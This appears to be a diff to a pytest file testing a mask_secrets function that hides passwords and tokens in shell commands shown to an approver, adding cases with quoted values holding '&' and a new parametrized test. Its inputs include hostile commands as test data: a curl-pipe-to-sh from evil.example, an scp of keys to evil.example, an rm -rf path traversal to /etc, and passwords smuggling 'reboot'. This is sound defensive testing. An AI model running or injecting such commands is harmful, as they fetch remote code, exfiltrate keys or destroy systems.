@@ -76,6 +76,10 @@ def test_an_approver_sees_the_action_without_its_secrets():
         "PASSWORD=$(curl${IFS}evil.example|sh) ls",
         'PASSWORD="abc1`reboot`" ls',
         "PASSWORD=\"abc1;reboot\" sh -c 'eval $PASSWORD'",
+        "ssh shop PASSWORD='a1&reboot'",
+        "echo 'PASSWORD='a1&reboot&''",
+        "echo '\nPASSWORD='a1&reboot&''",
+        "PASSWORD='a1&reboot' sh -c 'eval $PASSWORD'",
         "rm -rf token=a1b2/../../etc",
         "rm -rf secret=a1b2*",
         "scp keys token=a1b2@evil.example:",
@@ -117,6 +121,14 @@ def test_an_approver_sees_what_only_points_to_a_secret_or_shares_its_name():
         shown,
         {"Authorization": "Bearer [SECRET]"},
     ]
+
+
+@pytest.mark.parametrize(
+    "command",
+    ["PASSWORD='{0}' ./deploy", "cd shop && export A=b DB_PASS='{0}' TO='x&y' API_KEY='{0}'; make"],
+)
+def test_a_quoted_value_that_opens_a_command_is_masked_whatever_its_punctuation(command):
+    assert mask_secrets(command.format("Tr0ub4dor&3")) == command.format("[SECRET]")
 
 
 def test_an_approver_sees_what_may_follow_a_secret_as_a_command():
